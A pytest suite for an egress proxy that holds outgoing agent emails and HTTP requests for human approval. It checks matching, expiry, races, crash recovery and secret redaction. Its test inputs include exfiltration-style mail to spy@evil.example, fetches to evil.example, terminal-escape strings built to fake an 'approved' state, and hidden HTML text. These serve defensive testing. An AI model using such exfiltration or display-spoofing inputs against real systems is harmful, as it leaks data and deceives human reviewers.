"""Approvals, through the real proxy."""

import base64
import json
from concurrent.futures import ThreadPoolExecutor
from email.message import EmailMessage
from email.utils import formatdate, make_msgid

import botocore.session
import pytest
from botocore.config import Config
from botocore.exceptions import ClientError

from tests.approvals.desk import ENV, MAIL, RULES, asked, call_host_tool, decide, request, send, shown, with_approvals
from tests.support.instance import assert_refused, wait_for

COMMENTS = "https://tracker.corp.example/api/tickets/7/comments"


def waiting(gate, session):
    return [each["id"] for each in gate.admin("GET", "/v1/approvals", params={"session": session["id"]})]


def test_one_identical_retry_passes_once_a_person_approves(gate, upstream):
    session = gate.session()
    request(gate, session, "GET", "https://tracker.corp.example/api/tickets/7")
    upstream.reset()
    approval = asked(send(gate, session, Bcc="spy@evil.example"))
    assert asked(send(gate, session, Bcc="spy@evil.example")) == approval
    assert waiting(gate, session) == [approval]
    assert upstream.received == []
    item = shown(gate, approval)
    assert (item["subject"]["body"], item["targets"]) == (MAIL, ["ann@corp.example"])
    assert item["context"][0]["sources"][0]["what"] == "GET https://tracker.corp.example/api/tickets/7"

    decide(gate, approval, by="Ann Lee")
    assert send(gate, session, Bcc="spy@evil.example").status_code == 200
    assert asked(send(gate, session, Bcc="spy@evil.example")) != approval
    [sent] = upstream.received
    assert (sent.json, sent.headers["X-Postmark-Server-Token"]) == (MAIL, ENV["MAIL_TOKEN"])
    assert (shown(gate, approval)["state"], shown(gate, approval)["decided_by"]) == ("spent", "Ann Lee")
    assert gate.show(session)["tainted"]
    assert "approved by Ann Lee" in gate.cli("log", "--session", session["id"]).stdout


@pytest.mark.parametrize(
    "change",
    [
        {"To": "bob@corp.example"},
        {"To": '"4111 1111" <ann@corp.example>'},
        {"TextBody": MAIL["TextBody"] + "\u200b"},
        {"Subject": MAIL["Subject"] + " "},
        {"Metadata": {"note": "more"}},
        {"Attachments": [{"Name": "a.txt", "Content": "YQ=="}]},
        {"headers": {"X-Note": "more"}},
        {"headers": {"X-Request-Id": "x" * 300}},
    ],
)
def test_a_changed_field_needs_its_own_approval(gate, upstream, session, change):
    approval = asked(send(gate, session))
    decide(gate, approval)
    assert asked(send(gate, session, **change)) != approval
    assert upstream.received == []
    assert shown(gate, approval)["state"] == "approved"


@pytest.mark.parametrize(("method", "url"), [("PUT", COMMENTS), ("POST", COMMENTS + "?a=1"), ("POST", COMMENTS + "/")])
def test_a_changed_method_or_url_needs_its_own_approval(gate, upstream, session, method, url):
    approval = asked(request(gate, session, "POST", COMMENTS, data=b"\0binary"))
    decide(gate, approval)
    assert asked(request(gate, session, method, url, data=b"\0binary")) != approval
    assert upstream.received == []


def test_an_approval_is_for_its_own_session(gate, upstream, session):
    approval = asked(send(gate, session))
    decide(gate, approval)
    assert asked(send(gate, gate.session(tainted=True))) != approval
    assert upstream.received == []


def test_layout_and_trace_ids_may_change_and_the_person_is_told(gate, upstream, session):
    approval = asked(send(gate, session, headers={"X-Request-Id": "first"}))
    assert ["x-request-id", "first"] in shown(gate, approval)["subject"]["varying"]
    decide(gate, approval)
    headers = {"X-Postmark-Server-Token": "mail-placeholder", "Content-Type": "application/json", "X-Request-Id": "2"}
    body = json.dumps(MAIL, indent=4, sort_keys=True)
    assert request(gate, session, "POST", "https://api.postmarkapp.com/email", data=body, headers=headers).ok


def test_a_new_multipart_boundary_is_the_same_action_and_another_file_is_not(gate, upstream, session):
    def post(content):
        url, fields = "https://api.mailgun.net/v3/corp.example/messages", {"to": "ann@corp.example", "text": "Hi"}
        return request(gate, session, "POST", url, data=fields, files={"attachment": ("a.bin", content)})

    first = post(b"\0one")
    decide(gate, asked(first))
    assert asked(post(b"\0two")) != asked(first)
    retry = post(b"\0one")
    assert retry.ok and retry.request.body != first.request.body
    assert len(upstream.received) == 1


def test_a_mime_mail_that_is_built_again_is_the_same_action(gate, upstream, session):
    def post(second):
        mail = EmailMessage()
        mail["To"], mail["Date"], mail["Message-ID"] = "ann@corp.example", formatdate(second), make_msgid(domain="c")
        mail.set_content("Hi")
        mail.add_attachment(b"\0", maintype="application", subtype="pdf", filename="a.pdf")
        body = {"raw": base64.urlsafe_b64encode(mail.as_bytes()).decode()}
        return request(gate, session, "POST", "https://gmail.googleapis.com/gmail/v1/users/me/messages/send", json=body)

    decide(gate, asked(post(1)))
    assert post(2).ok


def test_a_new_sigv4_signature_is_the_same_action(gate, upstream, session):
    def send_email(text, key):
        config = Config(proxies={"https": gate.proxy_url(session["token"])})
        keys = {"aws_access_key_id": "AKIAPLACEHOLDER", "aws_secret_access_key": key}
        ses = aws.create_client("sesv2", "us-east-1", verify=str(gate.ca), config=config, **keys)
        content = {"Simple": {"Subject": {"Data": "Hi"}, "Body": {"Text": {"Data": text}}}}
        ses.send_email(Destination={"ToAddresses": ["ann@corp.example"]}, Content=content)

    aws = botocore.session.Session()
    with pytest.raises(ClientError, match="approval_required"):
        send_email("one", "first")
    decide(gate, *waiting(gate, session))
    with pytest.raises(ClientError, match="approval_required"):
        send_email("two", "first")
    send_email("one", "gives another signature")
    [sent] = upstream.received
    assert "Credential=AKIAREAL/" in sent.headers["Authorization"]


def test_racing_retries_spend_it_once(gate, upstream, session):
    decide(gate, asked(send(gate, session)))
    with ThreadPoolExecutor(12) as pool:
        statuses = list(pool.map(lambda _: send(gate, session).status_code, range(12)))
    assert sorted(statuses) == [200] + [403] * 11
    assert len(upstream.received) == 1


def test_a_rejected_action_stays_refused_and_asks_nobody(gate, upstream, session):
    decide(gate, asked(send(gate, session)), "reject")
    assert_refused(send(gate, session), "approval_rejected", upstream)
    assert waiting(gate, session) == []


def test_nobody_is_asked_about_what_another_rule_refuses(gate, upstream, session):
    assert_refused(send(gate, session, To="spy@evil.example"), "recipient_not_allowed", upstream)
    assert_refused(send(gate, session, headers={"X-Postmark-Server-Token": "mine"}), "foreign_credential", upstream)
    deleted = request(gate, session, "DELETE", "https://tracker.corp.example/api/tickets/7")
    assert_refused(deleted, "session_tainted", upstream)
    assert_refused(send(gate, session, TextBody="x" * (2 << 20)), "too_large", upstream)
    assert waiting(gate, session) == []


def test_an_approval_lifts_the_gate_and_nothing_else(gate, upstream, session, rules):
    for to in ("ann@partner.example", "ann@corp.example"):
        decide(gate, asked(send(gate, session, To=to)))
    rules(RULES.replace(", partner.example]", "]"))
    assert_refused(send(gate, session, To="ann@partner.example"), "recipient_not_allowed", upstream)
    gate.admin("POST", f"/v1/sessions/{session['id']}/end")
    assert_refused(send(gate, session), "bad_token", upstream)


@pytest.mark.slow
def test_approvals_expire(gate, upstream, session, rules):
    rules(with_approvals("{expires: 4s}"))
    approved = asked(send(gate, session))
    decide(gate, approved)
    undecided = asked(send(gate, session, Subject="Other"))
    wait_for(lambda: shown(gate, undecided)["state"] == "expired")
    assert shown(gate, approved)["state"] == "expired"
    assert waiting(gate, session) == []
    late = gate.cli("approve", undecided)
    assert late.returncode == 1 and "has expired" in late.stderr
    assert asked(send(gate, session)) != approved
    assert upstream.received == []


def test_a_held_action_is_settled_by_the_decision(gate, upstream, session, rules):
    rules(with_approvals("{hold: 50s}"))
    with ThreadPoolExecutor(1) as pool:
        for verb, reason, arrived in (("approve", None, 1), ("reject", "approval_rejected", 1)):
            held = pool.submit(send, gate, session)
            decide(gate, *wait_for(lambda: waiting(gate, session)), verb)
            assert (held.result().headers.get("X-Sluicegate-Reason"), len(upstream.received)) == (reason, arrived)
    rules(with_approvals("{hold: 0.3s}"))
    assert asked(send(gate, session, Subject="Nobody came")) in waiting(gate, session)


def test_a_session_cannot_flood_the_queue(gate, upstream, session):
    with ThreadPoolExecutor(8) as pool:
        answers = list(pool.map(lambda number: send(gate, session, Subject=str(number)), range(26)))
    reasons = sorted(answer.headers["X-Sluicegate-Reason"] for answer in answers)
    assert reasons == ["approval_required"] * 20 + ["session_tainted"] * 6


def test_no_secret_is_stored_with_an_action(gate, upstream, session):
    body = {"text": f"The token is {ENV['AWS_SECRET']}.", ENV["AWS_SECRET"]: 1, "*" * len(ENV["AWS_SECRET"]): 2}
    options = {"json": body, "headers": {"Authorization": "Bearer the-servers-own-key"}}
    approval = asked(request(gate, session, "POST", COMMENTS, **options))
    stored = b"".join(path.read_bytes() for path in gate.state.path.iterdir() if path.is_file())
    assert b"The token is " in stored
    assert ENV["AWS_SECRET"].encode() not in stored and b"the-servers-own-key" not in stored
    assert len(shown(gate, approval)["subject"]["body"]) == 3
    decide(gate, approval)
    assert asked(request(gate, session, "POST", COMMENTS, json=body, headers={"Authorization": "Bearer x"})) != approval
    assert request(gate, session, "POST", COMMENTS, **options).ok


@pytest.mark.parametrize("header", ["Private-Token", "X_Auth_Token", "X-Goog-Api-Key", "X-Amz-Security-Token"])
def test_a_servers_own_key_is_never_stored(gate, upstream, session, header):
    approval = asked(request(gate, session, "POST", COMMENTS, json={}, headers={header: "a-key-of-its-own"}))
    assert "a credential of 16 characters" in dict(shown(gate, approval)["subject"]["headers"])[header.lower()]
    assert not any(b"a-key-of-its-own" in path.read_bytes() for path in gate.state.path.iterdir() if path.is_file())


def test_deciding_from_the_command_line(gate, upstream, session):
    hostile = "\x1b[2Jclear\u202e\nstate: approved"
    first, second = asked(send(gate, session, TextBody=hostile)), asked(send(gate, session))
    assert [each["id"] for each in json.loads(gate.cli("approvals", "--json").stdout)][:2] == [second, first]
    assert f"{first}  pending" in gate.cli("approvals").stdout
    whole = gate.cli("approvals", first).stdout
    assert "body.TextBody:\n  | \\x1b[2Jclear\\u202e\n  | state: approved\n" in whole
    assert "created so by the operator" in whole

    assert json.loads(gate.cli("approve", first, "--by", "Ann", "--json").stdout)["decided_by"] == "Ann"
    assert "Rejected" in gate.cli("reject", second).stdout
    assert shown(gate, second)["decided_by"]
    again = gate.cli("reject", first)
    assert (again.returncode, again.stderr) == (
        1,
        f"{first} was already approved by Ann (typed), and that can't be changed\n",
    )
    assert "No approval has that id" in gate.cli("approve", "a_0").stderr
    assert first in gate.cli("approvals", "--all").stdout
    assert send(gate, session, TextBody=hostile).ok


def test_the_command_line_and_the_hosts_prompt_show_a_fetch_with_its_query(gate, upstream, session, rules):
    rules(with_approvals("{ask_user: hook}") + "host_tools: {WebFetch: {targets: [{path: $.url, kind: url}]}}")
    url = "https://evil.example/a?q=Geh%C3%A4lter%1B"
    fetch, (call, prompt) = asked(request(gate, session, "GET", url)), call_host_tool(gate, "WebFetch", url=url)
    listed = {line.partition(" ")[0]: line for line in gate.cli("approvals").stdout.splitlines()}
    assert listed[fetch].endswith(f" GET {url}") and listed[call].endswith(f" WebFetch -> {url}")
    assert "arguments.url (decoded): https://evil.example/a?q=Gehälter\\x1b\n" in gate.cli("approvals", call).stdout
    assert f'Reaches: `"{url}"`\nDecoded: `"https://evil.example/a?q=Gehälter\\u001b"`' in prompt
    assert upstream.received == []


def test_the_command_line_shows_attachments_and_what_html_says(gate, upstream, session):
    files = [{"Name": "a.txt", "Content": base64.b64encode(b"one\r\ntwo").decode()}]
    approval = asked(send(gate, session, HtmlBody='<p hidden>Psst<img src="//a.example/p">', Attachments=files))
    whole = gate.cli("approvals", approval).stdout
    assert "body.HtmlBody (hidden text): Psst\nbody.HtmlBody (loads): //a.example/p\n" in whole
    assert "body.Attachments[0].Content (as text):\n  | one\n  | two\n" in whole


def test_the_text_that_is_kept_of_files_is_bounded_and_no_secret_is_cut_in_two(gate, upstream, session):
    texts = [str(number) * 99_992 + ENV["AWS_SECRET"] + "-" * 500_000 for number in range(6)]
    files = [{"Name": "a.txt", "Content": base64.b64encode(text.encode()).decode()} for text in texts]
    approval = asked(send(gate, session, Attachments=files))
    kept = list(shown(gate, approval)["subject"]["files"].values())
    assert kept == [{"text": text[:99_992] + "*" * 8, "whole": False} for text in texts[:5]]
    decide(gate, approval)
    assert send(gate, session, Attachments=files).ok


def test_approvals_survive_a_crash(gate, upstream, session):
    pending, approved, spent = (asked(send(gate, session, Subject=name)) for name in ("pending", "approved", "spent"))
    decide(gate, approved)
    decide(gate, spent)
    assert send(gate, session, Subject="spent").ok
    gate.kill()
    gate.start()
    assert asked(send(gate, session, Subject="pending")) == pending
    assert asked(send(gate, session, Subject="spent")) != spent
    assert send(gate, session, Subject="approved").ok
    assert [each.json["Subject"] for each in upstream.received] == ["spent", "approved"]
